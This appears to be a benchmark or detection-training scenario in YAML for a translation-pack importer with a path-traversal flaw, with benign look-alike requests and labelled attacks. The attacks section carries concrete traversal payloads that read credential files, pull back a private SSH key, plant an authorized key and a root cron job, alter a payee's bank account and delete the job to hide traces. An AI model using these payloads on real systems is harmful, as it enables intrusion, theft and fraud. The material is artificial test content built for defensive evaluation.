title: An importer of translation packs that follows entry names out of its folder
weakness: path traversal
cwe: 22
closed_by: The importer skips, without saying so, each entry whose name leads out of its folder.
split: train
attack_count: 104
networks: {outside: {public: true, nat: true}, inside: {}}
values:
  account: "@{pick('l10n', 'lingua', 'polyglot')}"
  root: "/srv/@{account}/@{pick('locales', 'strings', 'catalogues')}"
  route: "@{pick('import', 'packs', 'bundles')}"
  languages: "@{pick('de', 'nl')} @{pick('fr', 'pt-BR')} @{pick('sv', 'pl')}"
  private_key: "@{hex(36)}"
  payee: "@{person()}"
  # A shell function that uploads its arguments as the lines of a pack.
  upload: >-
    upload() { m=$1; shift; printf '%s\n' "$@" |
    curl -X PUT -H 'Content-Type: text/plain' --data-binary @- "@{importer.http.url}/@{route}?mode=$m"; };
hosts:
  importer:
    accounts: ["@{account}"]
    copies: {app/importer.js: /opt/importer/importer.js}
    files:
      "/home/@{account}/.ssh/id_ed25519": "PRIVATE KEY @{private_key}\n"
      "/home/@{account}/.netrc": "machine vendor login @{account} password @{hex(12)}\n"
      "/srv/@{account}/billing/payees.csv": "@{payee},account @{number(10000000, 99999999)}\n"
    setup: |
      mkdir -p /etc/cron.d
      for lang in @{languages}; do
        mkdir -p @{root}/$lang
        printf 'password=Password\nkey_hint=Paste your public key\n' >@{root}/$lang/login.properties
        printf 'revision=@{hex(36)}\n' >@{root}/$lang/.meta
      done
      chown -R @{account}: /srv/@{account} /etc/cron.d
    services:
      http: {server: node, settings: {main: /opt/importer/importer.js, user: "@{account}"}}

ordinary:
  list_languages:
    run: curl -f @{importer.http.url}/languages?page=@{number(1, 9)}
  progress:
    run: curl -f @{importer.http.url}/progress?lang=@{pick(languages.split())}
  wrong_address:
    weight: 0.4
    run: curl @{importer.http.url}/@{pick(route, 'glossary', 'robots.txt')}
  import_strings:
    look_alike: true
    weight: 2
    vary:
      entry: "@{pick('', './')}@{pick(languages.split())}/@{pick(word(), 'ssh_help', 'cron_help', 'home')}.properties"
      text: >-
        @{pick('wait=Loading...', 'hint=Keys start with ssh-ed25519 or ssh-rsa', 'example=0 6 * * * means daily at six',
               'up=Back to ../ (parent folder)', 'payee=Account holder, id and bank')}
    run: "@{upload} upload apply '== put @{entry}' '@{text}'"
  import_on_base:
    look_alike: true
    vary: {lang: "@{pick(languages.split())}"}
    run: >-
      @{upload} upload apply '== base @{lang}/login.properties' '== put @{lang}/@{word()}.properties' 'title=@{word()}'
  check_pack:
    look_alike: true
    vary: {entry: "@{pick(languages.split())}/@{pick('login.properties', '.meta', 'login.properties', 'logon.properties')}"}
    run: "@{upload} upload check '== put @{entry}' 'ok=OK'"
  compare_pack:
    look_alike: true
    run: >-
      @{upload} upload diff '== put @{pick(languages.split())}/@{pick('login.properties', '.meta')}' 'revision=@{hex(8)}'
  withdraw_draft:
    look_alike: true
    vary: {entry: "@{pick(languages.split())}/@{word()}-@{hex(4)}.draft"}
    run: "@{upload} upload apply '== put @{entry}' 'title=@{word()}' '== drop @{entry}'"

each_round:
  up: "@{pick('', './', languages.split()[0] ~ '/../')}@{'../' * number(3, 6)}"
  job: "etc/cron.d/@{word()}"
attacks:
  find_archives:
    summary: Asks for archives of the site that it does not have.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "@{pick('wwwroot.zip', 'db_dump.sql.gz', '.aws/credentials', 'site-backup.tar.gz.old')}"}
    run: curl @{importer.http.url}/@{path}
    sign: "/@{path}"
  check_outside:
    summary: Has a dry run open a system file, of which nothing comes back.
    tactic: initial_access
    technique: T1190
    vary: {file: "etc/@{pick('passwd', 'group', 'hosts')}"}
    run: "@{upload} upload check '== put @{up}@{file}' '@{word()}'"
    sign: &name "../@{file}"
    operation: &opened {relation: FILE_OPEN, shows: ["file:/@{file}"]}
  base_on_secrets:
    summary: Names a file of credentials as a pack's base, which is read but never shown.
    tactic: credential_access
    technique: T1552.001
    vary: {file: "home/@{account}/.netrc"}
    run: >-
      @{upload} upload check '== base @{up}@{file}'
      @{pick('', "'== base " ~ word() ~ ".properties'")}
    sign: *name
    operation: *opened
  compare_key:
    summary: Gets a private key back as the old side of a comparison.
    tactic: credential_access
    technique: T1552.004
    after: [check_outside]
    vary: {file: "home/@{account}/.ssh/id_ed25519"}
    run: "@{upload} upload diff '== put @{up}@{file}' '@{word()}'"
    sign: *name
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["@{private_key}"]}
  plant_key:
    summary: Writes a public key into the service account's authorized_keys.
    tactic: persistence
    technique: T1098.004
    after: [check_outside]
    vary: {file: "home/@{account}/.ssh/authorized_keys"}
    run: "@{upload} upload apply '== put @{up}@{file}' 'ssh-ed25519 AAAAC3Nz@{hex(28)} @{person()}'"
    sign: *name
    operation: *opened
    consequence: &written {relation: FILE_WRITE, shows: ["file:/@{file}"]}
  plant_job:
    summary: Writes a scheduled job.
    tactic: persistence
    technique: T1053.003
    after: [check_outside]
    vary: {file: "@{job}"}
    run: "@{upload} upload apply '== put @{up}@{file}' '*/@{number(2, 30)} * * * * root id >/tmp/@{word()}'"
    sign: *name
    operation: *opened
    consequence: *written
  change_payee:
    summary: Overwrites the bank account of a translator.
    tactic: impact
    technique: T1565.001
    vary: {file: "srv/@{account}/billing/payees.csv"}
    run: "@{upload} upload apply '== put @{up}@{file}' '@{payee},account @{number(10000000, 99999999)}'"
    sign: *name
    operation: *opened
    consequence: *written
  remove_job:
    summary: Deletes the scheduled job again.
    tactic: defense_evasion
    technique: T1070.009
    after: [plant_job]
    vary: {file: "@{job}"}
    run: "@{upload} upload apply '== drop @{up}@{file}'"
    sign: *name
    operation: &deleted {relation: FILE_DELETE, shows: ["file:/@{file}"]}
    consequence: *deleted
